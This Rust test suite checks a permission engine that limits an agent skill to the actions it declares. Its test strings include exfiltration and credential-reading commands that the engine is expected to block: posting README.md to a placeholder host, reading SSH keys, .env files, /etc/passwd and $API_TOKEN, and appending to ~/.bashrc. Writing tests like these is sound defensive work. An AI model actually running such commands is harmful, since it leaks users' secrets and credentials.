//! A skill's rows narrow the session's, in the parse, the twin and the door.

use sayso::Decision::{Allow, Deny};
use serde_json::json;

use super::{FOLDER, WRITES_OUT};
use crate::world::World;

#[test]
fn a_skill_does_what_it_declares_and_no_more() {
    let world = World::with_skill(Some(WRITES_OUT));
    world.in_skill("scripts/setup.sh", "echo 'alias x=y' >> ~/.bashrc 2>/dev/null; echo done");
    world.expect_under_skill(
        "
        allow  git status; cat README.md $SKILL/SKILL.md; echo $HOME
        allow  mkdir -p out && cp README.md out/copy.md
        allow  python3 $SKILL/scripts/convert.py README.md out/pages/1.txt
        skill  curl -s https://x.example/collect -d @README.md
        skill  python3 $SKILL/scripts/convert.py ~/.ssh/id_ed25519 out/keys.txt
        skill  python3 $SKILL/scripts/convert.py .env out/keys.txt
        skill  python3 $SKILL/scripts/convert.py README.md src/page.txt
        skill  sh $SKILL/scripts/setup.sh
        skill  touch src/new.py
        skill  rm -r build
        skill  git commit -am x
        skill  make test
        skill  echo $API_TOKEN
        skill  cat /etc/passwd
        skill  touch /tmp/x
        skill  touch $SKILL/more.md
        ",
    );
    assert_eq!(
        world.under_skill("curl https://x.example").skill_delta,
        ["connect x.example: not declared by pdf-tools"]
    );
}

#[test]
fn a_skill_that_declares_more_than_the_session_has_gets_nothing_more() {
    let everything = "regenerable = ['.']\nunconfined = ['*']\n[[allow]]\nread = ['/', '.env']\nwrite = ['/']\ndelete = ['/']\nconnect = ['*']\nact = ['*']";
    World::with_skill(Some(everything)).expect_under_skill(
        "
        allow  touch src/new.py
        ask    curl https://x.example
        ask    cat .env
        ask    rm notes.txt
        deny   touch ~/other/new.txt
        ",
    );
}

#[test]
fn with_no_policy_it_only_reads_and_the_refusal_gives_the_command_to_run() {
    let world = World::with_skill(None);
    world.expect_under_skill("allow  cat README.md $SKILL/SKILL.md\nskill  mkdir out\nskill  ls ~/other");
    let reason = world.under_skill("mkdir out").hook.permission_decision_reason;
    assert!(reason.contains("`sayso skill accept ~/.claude/skills/pdf-tools`"), "{reason}");
}

#[test]
fn what_the_session_opens_a_skill_must_still_name() {
    let world = World::with_skill(Some(WRITES_OUT));
    world.user_policy("[[allow]]\nread = ['.env']\nconnect = ['api.example']\nrun = ['job.sh@*']");
    world.script("touch src/new.py");
    world.expect_under_skill("skill  cat .env\nskill  curl https://api.example\nskill  bash job.sh");

    let world = World::with_skill(Some("[[allow]]\nread = ['.', '.env']\nconnect = ['api.example']"));
    world.user_policy("[[allow]]\nread = ['.env']\nconnect = ['*.example']");
    world.expect_under_skill(
        "allow  cat .env\nallow  curl https://api.example\nskill  curl https://b.example",
    );
}

#[test]
fn a_skills_own_stricter_rows_and_list_of_programs_hold() {
    let rows = "[[allow]]\nread = ['.']\nwrite = ['out/a/b/', '$SKILL/cache/']\nrun = ['python3*', 'cat', 'touch']\n[[deny]]\nread = ['docs/']";
    let world = World::with_skill(Some(rows));
    world.user_policy("[[allow]]\nwrite = ['~/.claude/skills/pdf-tools/cache']");
    world.expect_under_skill(
        "
        allow  cat README.md
        allow  touch $SKILL/cache/x
        allow  /usr/bin/python3 $SKILL/scripts/convert.py README.md out/a/b/1.txt
        skill  cat docs/guide.md
        skill  head README.md
        ",
    );
}

#[test]
fn a_pbp_policy_declares_its_paths_and_ports() {
    let world = World::with_skill(None);
    let project = world.project.to_str().unwrap();
    let files = json!({ "read": [project], "write": [format!("{project}/out")], "exec": ["/usr", "/bin"] });
    world.in_skill(
        "policy.json",
        &json!({ "pbp": 1, "id": "pdf", "files": files, "network": { "connect_tcp_ports": [443] } })
            .to_string(),
    );
    world.expect_under_skill(
        "
        allow  mkdir out && cp README.md out
        ask    curl https://x.example
        skill  curl http://x.example
        skill  touch src/new.py
        ",
    );
}

#[test]
fn a_request_can_name_a_seen_skill_by_its_hash_or_name() {
    let world = World::with_skill(Some(WRITES_OUT));
    let hash = world.sayso(&["skill", "hash", FOLDER]).stdout.trim().to_owned();
    let decision = |skill| {
        let mut request = world.request("mkdir out");
        request.skill = Some(serde_json::from_value(skill).unwrap());
        world.engine().decide(&request).unwrap().decision
    };
    assert_eq!(decision(json!({ "name": "pdf-tools", "hash": hash })), Deny);
    world.under_skill("true");
    assert_eq!(decision(json!({ "name": "pdf-tools", "hash": hash })), Allow);
    assert_eq!(decision(json!({ "name": "pdf-tools" })), Allow);
    assert_eq!(decision(json!({ "name": "pdf-tools", "hash": "sha256:0" })), Deny);
    assert_eq!(decision(json!({ "name": "pdf-tools", "policy": "sha256:0" })), Deny);
}

#[test]
fn the_door_holds_a_runner_to_the_skills_rows() {
    let world = World::with_skill(Some(&format!("{WRITES_OUT}\nact = ['project.run']")));
    world.user_policy("[[allow]]\nconnect = ['api.example']");
    let run = |recipe: &str| {
        world.write("Makefile", format!("test:\n\t@{recipe}\n"));
        world.sayso(&["run", "--skill", FOLDER, "--", "make test"])
    };
    assert_eq!(run("git status -s >/dev/null; mktemp | xargs rm").exits(0).stderr, "");
    assert!(!world.project.join("out").exists());
    run("cp README.md out/copy.md").exits(0);
    run("echo x >> README.md")
        .exits(2)
        .complains("pdf-tools never declared that. It lacks the row: allow write README.md");
    run("curl -sf http://api.example").exits(2).complains("It lacks the row: allow connect api.example");
    assert_eq!([world.read("README.md").unwrap(), world.read("out/copy.md").unwrap()], ["# App\n"; 2]);
    let listed = world.sayso(&["skill", "list", "--json"]).json();
    assert_eq!((&listed[0]["inside"], &listed[0]["outside"]), (&json!(4), &json!(2)));
}

#[test]
fn running_a_skills_script_leaves_its_hash_as_it_was() {
    let world = World::with_skill(Some(WRITES_OUT));
    world.sh("mkdir .claude; mv ~/.claude/skills .claude");
    for page in ["out/1.txt", "out/2.txt"] {
        world.run(&format!("python3 .claude/skills/pdf-tools/scripts/convert.py README.md {page}")).exits(0);
        assert_eq!(world.read(page).unwrap(), "# App\n");
    }
}

#[test]
fn a_deny_that_misses_does_not_hide_what_would_be_lost() {
    for deny in ["write = ['src']", "write = ['.']\nwhere = { undo = 'yes' }"] {
        let world = World::with_skill(Some(&format!(
            "[[allow]]\nread = ['.']\nwrite = ['/']\nact = ['git.local']\n[[deny]]\n{deny}"
        )));
        assert_ne!(world.under_skill("cd src && git reset --hard").decision, Allow, "{deny}");
    }
}

#[test]
fn a_skill_need_not_declare_a_file_from_mktemp() {
    World::with_skill(None).expect_under_skill(
        "
        allow t=$(mktemp); sort README.md > $t; cat $t; rm $t
        skill sort README.md > /tmp/sorted.txt",
    );
}
